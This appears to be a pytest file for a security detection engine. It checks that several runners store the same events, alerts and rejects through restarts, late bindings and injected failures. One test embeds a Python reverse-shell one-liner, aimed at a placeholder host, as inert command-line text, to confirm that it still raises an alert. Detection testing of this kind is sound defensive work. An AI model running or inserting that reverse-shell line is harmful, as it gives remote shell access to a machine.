"""The engine's contract (see `sandlatch.engine`), over every runner.

Each runner takes the same records, each with its time of arrival, and is killed and restored after each of `restarts`.
"""

import asyncio
import json
from copy import deepcopy
from unittest.mock import patch

import pytest
import yaml
from msgspec.structs import replace

from sandlatch.connectors.files import plan, read_part
from sandlatch.connectors.normalizer import Normalizer
from sandlatch.detections.rules import RuleSet, load_rules
from sandlatch.engine.cohort import CohortStage
from sandlatch.engine.join import Join
from sandlatch.engine.workload import WorkloadStage
from sandlatch.lab.simulate import SimulatedFleet
from sandlatch.lake.storage.writer import LakeWriter
from sandlatch.pipelines.embedded.runner import EmbeddedRunner
from sandlatch.pipelines.health import Health
from sandlatch.pipelines.replay.runner import replay
from sandlatch.pipelines.settings import SettingsReloader
from sandlatch.schemas.binding import Binding
from sandlatch.schemas.config import Config
from sandlatch.schemas.event import Class, Event, Ids, Kind, encode, new_event
from sandlatch.schemas.event_runs import Events, expanded
from sandlatch.schemas.objects import Actor, Device, Process, Product
from sandlatch.schemas.times import HOUR, MILLISECOND, MINUTE, SECOND, format_time
from sandlatch.schemas.uids import uid_of
from tests.support import seccheck
from tests.support.kafka import need_flink
from tests.support.lakes import background_lake, exported
from tests.support.live import tags
from tests.support.random_sandbox import random_packets
from tests.support.rules import rule

START_NS = 1_772_355_600 * SECOND
TABLES = ("events", "findings", "incidents", "rejects")
CONTAINER = "c0ffee000001"
OPEN, SUPPRESSED = 1, 3


def ticks(arrivals, restarts):
    """Each second in which something arrives, with its records and whether to restart; then the minutes after."""
    seconds = {}
    for arrival_ns, record in arrivals:
        seconds.setdefault(arrival_ns // SECOND + 1, []).append(deepcopy(record))
    last = max(seconds)
    for number, second in enumerate(sorted({*seconds, *(last + later for later in (3, 4, 60, 200, 400))})):
        yield second * SECOND, seconds.get(second, []), number in restarts


def in_lake(lake):
    return {table: exported(lake, table) for table in TABLES}


def on_replay(folder, settings, arrivals, restarts):
    lines = [each.encode() for _, each in arrivals if isinstance(each, Binding)]
    lines += map(encode, expanded(each for _, each in arrivals if isinstance(each, Events)))
    (folder / "input.jsonl").write_bytes(b"\n".join(lines))
    config = Config(**settings)
    parts = plan([folder / "input.jsonl"]).parts
    replay(parts, str(folder / "lake"), config, load_rules(config.rules), lambda *_: None)
    return in_lake(folder / "lake")


def on_embedded(folder, settings, arrivals, restarts):
    reloader, clock = SettingsReloader(Config(**settings)), [0]

    async def run():
        lake, runner = background_lake(LakeWriter(folder / "lake", reloader.config.lake)), None
        for clock[0], records, restart in ticks(arrivals, restarts):
            if runner is None:
                runner = EmbeddedRunner(reloader, folder / "engine", lake, Health(), lambda _: None)
                await runner.recover()
            runner.release(clock[0])
            await runner.tick()
            runner.take(records)
            if restart:
                await runner.sync()
                runner = None
        await lake.close()

    with patch("time.time_ns", lambda: clock[0]):
        asyncio.run(run())
    return in_lake(folder / "lake")


def on_flink(folder, settings, arrivals, restarts):
    need_flink()
    from tests.support.operators import Job

    job = Job(**{"rules": {}, **settings})
    for now_ns, records, restart in ticks(arrivals, restarts):
        job.advance(now_ns // MILLISECOND)
        for record in records:
            job.attribute.process(encode(record)) if isinstance(record, Events) else job.bind(record)
        if restart:
            job.restore()

    def latest(records):
        records = sorted(records, key=lambda each: each["metadata"].get("modified_time", 0))
        return sorted({each["metadata"]["uid"]: each for each in records}.values(), key=lambda each: each["time"])

    topics = job.topics
    rejects = list({each["uid"]: each for each in topics["rejects"]}.values())
    return dict(
        zip(
            TABLES,
            (*map(latest, (topics["attributed-events"], topics["findings"], topics["incidents"])), rejects),
            strict=True,
        )
    )


@pytest.fixture(params=[on_replay, on_embedded, pytest.param(on_flink, marks=pytest.mark.flink)])
def runner(request, tmp_path):
    """With one rule, `sequence`, which needs the programs `first` and `second` in one workload."""
    steps = [rule({"Image": f"/bin/{name}"}, name, "process_creation") for name in ("first", "second")]
    correlation = {"type": "temporal_ordered", "rules": ["first", "second"], "timespan": "10m"}
    sequence = {"title": "sequence", "name": "sequence", "level": "high", "correlation": correlation}
    (tmp_path / "rules.yml").write_text(yaml.safe_dump_all([*steps, sequence]))
    own_rules = {"rules": {"paths": tmp_path / "rules.yml", "builtin": False}}

    def run(arrivals, restarts=(), settings=own_rules):
        return request.param(tmp_path, settings, sorted(arrivals, key=lambda each: each[0]), restarts)

    run.is_live = request.param is not on_replay
    return run


def ran(second, program="ls", ids=None):
    time_ns = START_NS + int(second * SECOND)
    event = new_event(Product("test"), Class.PROCESS, 1, Kind.EXEC, time_ns, ids or Ids(container=CONTAINER))
    event.metadata.uid = uid_of(program, time_ns)
    event.process = Process(event.metadata.uid, 7, program, f"/bin/{program}", cmd_line=program)
    event.actor, event.device = Actor(Process("shell", 6)), Device(0, hostname="node")
    return time_ns, event


def bound(second=0, **fields):
    return START_NS + second * SECOND, Binding(binding=1, workload="sbx", containers=CONTAINER, **fields)


def alerts(lake, status=OPEN):
    found = [each for each in lake["findings"] if each["severity_id"] >= 3 and each["status_id"] == status]
    return [(tags(each).get("workload"), each["finding_info"]["title"], each["count"]) for each in found]


@pytest.fixture(scope="module")
def fleet(tmp_path_factory):
    """A fleet's arrivals, and what a replay and an undisturbed live run store."""
    folder = tmp_path_factory.mktemp("fleet")
    SimulatedFleet(12, 900, attacks=["key-upload", "port-sweep"]).write(folder / "sensors")
    records = [each for part in plan([folder / "sensors"]).parts for each in read_part(part, Config().redaction)]
    events = sorted(((each.unmapped.time_ns, each) for each in records if isinstance(each, Event)), key=lambda e: e[0])
    arrivals = [*((events[0][0], each) for each in records if isinstance(each, Binding)), *events]
    return arrivals, on_replay(folder, {}, arrivals, ()), on_embedded(folder / "live", {}, arrivals, ())


@pytest.mark.parametrize("restarts", [(), range(2, 1000, 23)], ids=["undisturbed", "restarted"])
def test_a_fleet_settles_on_the_same_records(runner, fleet, restarts):
    def summary(lake):
        events = {each["metadata"]["uid"]: json.dumps(each, sort_keys=True) for each in lake["events"]}
        findings = {each["metadata"]["uid"]: each["severity_id"] for each in lake["findings"]}
        return events, findings, {each["metadata"]["uid"] for each in lake["incidents"]}, lake["rejects"]

    arrivals, replayed, live = fleet
    lake = runner(arrivals, restarts, settings={})
    assert len(alerts(replayed)) >= 2
    for found, expected in zip(summary(lake), summary(replayed), strict=True):
        assert found == expected
    # A live run also counts the early lane's hit, since a block prevents the events that would confirm it.
    assert sorted(alerts(lake)) == sorted(alerts(live if runner.is_live else replayed))


def test_runs_settle_as_their_events_do_through_restarts(runner, tmp_path):
    data = seccheck.recording(*random_packets(7))
    outputs = Normalizer(Config().redaction).read_chunks(iter([data]), "sandbox", in_runs=True)
    arrivals = [([*expanded([each])][-1].unmapped.time_ns, each) for each in outputs if isinstance(each, Events)]
    arrivals.append((seccheck.T0 - SECOND, Binding(binding=1, workload="sbx", containers=seccheck.CONTAINER)))
    settings = {"detection": {"lateness": "3s"}}
    (tmp_path / "plain").mkdir()
    expected, lake = on_replay(tmp_path / "plain", settings, arrivals, ()), runner(arrivals, range(1, 999, 5), settings)

    def by_uid(records):
        return {each["metadata"]["uid"]: each for each in records}

    assert len(expected["events"]) > 450
    assert by_uid(lake["events"]) == by_uid(expected["events"])
    assert by_uid(expected["findings"]).keys() <= by_uid(lake["findings"]).keys()


@pytest.mark.parametrize(("owner", "method"), [(WorkloadStage, "match_rules"), (Join, "learn"), (Join, "resolve")])
def test_an_event_that_raises_is_stored_and_reported_and_its_workload_keeps_its_state(
    runner, monkeypatch, owner, method
):
    real, (_, poison) = getattr(owner, method), ran(50, "poison")

    def failing(self, item, *more, **named):
        if getattr(item, "event", item).metadata.uid == poison.metadata.uid:
            raise IndexError
        return real(self, item, *more, **named)

    monkeypatch.setattr(owner, method, failing)
    lake = runner([bound(), ran(1, "first"), ran(50, "poison"), ran(95), ran(100, "second")])
    assert [tags(each)["workload"] for each in lake["events"]] == ["sbx"] * 4
    assert [each["position"] for each in lake["rejects"]] == [f"event {poison.metadata.uid}"]
    assert alerts(lake) == [("sbx", "sequence", 1)]


def test_a_failure_that_no_one_event_explains_still_stores_them_all(runner, monkeypatch):
    monkeypatch.setattr(WorkloadStage, "settle", lambda *_: 1 / 0)
    lake = runner([bound(), ran(1), ran(1.1)])
    assert (len(lake["events"]), [each["position"] for each in lake["rejects"]]) == (2, ["a whole workload"])


def test_windows_on_which_the_cohort_stage_fails_become_a_reject(runner, monkeypatch):
    monkeypatch.setattr(CohortStage, "settle", lambda *_: 1 / 0)
    assert [each["position"] for each in runner([bound(), ran(1)])["rejects"]] == ["1 windows"]


@pytest.mark.parametrize("restarts", [(), range(9)], ids=["undisturbed", "restarted"])
@pytest.mark.parametrize("late_s", [2, 20, 200], ids=["while they wait", "before they settle", "after they settle"])
def test_a_late_binding_takes_its_events_and_their_alert(runner, late_s, restarts):
    others = [ran(second, ids=Ids(container="another00001")) for second in (5, 6, 45, 46, 100) if second < late_s]
    lake = runner([ran(1, "first"), ran(1.5, "second"), *others, bound(late_s)], restarts)
    assert [tags(each)["workload"] for each in lake["events"][:2]] == ["sbx", "sbx"]
    assert alerts(lake) == [("sbx", "sequence", 1)]


def test_forged_addresses_do_not_evict_the_events_of_a_container_that_has_yet_to_be_bound(runner):
    forged = [ran(5 + n / 1000, ids=Ids(address=f"10.9.{n // 250}.{n % 250}")) for n in range(2100)]
    lake = runner([ran(1, "first"), ran(2, "second"), *forged, ran(50, ids=Ids(node="a")), bound(100)])
    assert (len(lake["events"]), alerts(lake)) == (2103, [("sbx", "sequence", 1)])


def test_no_event_is_lost_when_a_workload_that_ended_long_ago_is_forgotten(runner):
    events = [ran(second / 2) for second in range(2, 2 * 100)]
    lake = runner([bound(until=format_time(START_NS - HOUR + MINUTE // 2)), *events])
    assert len(lake["events"]) == len(events)


def test_a_hit_that_cannot_be_stored_is_a_reject_and_stops_nothing(runner, monkeypatch):
    real = RuleSet.match
    monkeypatch.setattr(RuleSet, "match", lambda *args: [replace(hit, subject="\ud800") for hit in real(*args)])
    poison = ran(1, "first")
    lake = runner([bound(), poison, ran(1.5), ran(50)], range(9))
    assert len(lake["events"]) == 3
    assert [each["position"] for each in lake["rejects"]] == [f"event {poison[1].metadata.uid}"]


def test_a_state_that_cannot_be_stored_loses_no_event_at_a_restart(runner, monkeypatch):
    real = Join.learn

    def overflowing(self, *more):
        real(self, *more)
        self.processes.evicted = 2**64  # msgpack has no such integer

    monkeypatch.setattr(Join, "learn", overflowing)
    events = [ran(second / 2) for second in range(2, 120)]
    assert len(runner([bound(), *events], range(3, 99, 11))["events"]) == len(events)


def test_an_escaped_surrogate_in_inline_python_hides_no_alert(runner):
    _, event = shell = ran(1, "python3")
    code = r"import socket,os;s=socket.socket();s.connect(('a\ud800.example',1));os.dup2(s.fileno(),0);os.system('sh')"
    event.process.cmd_line = f'python3 -c "{code}"'  # inert text
    lake = runner([bound(), shell], settings={})
    assert (bool(alerts(lake)), lake["rejects"]) == (True, [])


def test_a_late_binding_that_has_ended_takes_only_the_events_of_its_time(runner):
    ids = Ids(address="10.9.0.1")
    ended = Binding(binding=1, workload="sbx", addresses="10.9.0.1", until=format_time(START_NS + 5 * SECOND))
    others = [ran(second, ids=Ids(container="another00001")) for second in (4, 15)]
    events = [ran(1, "first", ids), ran(2, "second", ids), ran(10, "after", ids)]
    lake = runner([*events, *others, (START_NS + 20 * SECOND, ended)])
    workloads = {each["process"]["name"]: tags(each).get("workload") for each in lake["events"]}
    assert [workloads[name] for name in ("first", "second", "after")] == ["sbx", "sbx", None]
    assert alerts(lake) == [("sbx", "sequence", 1)]
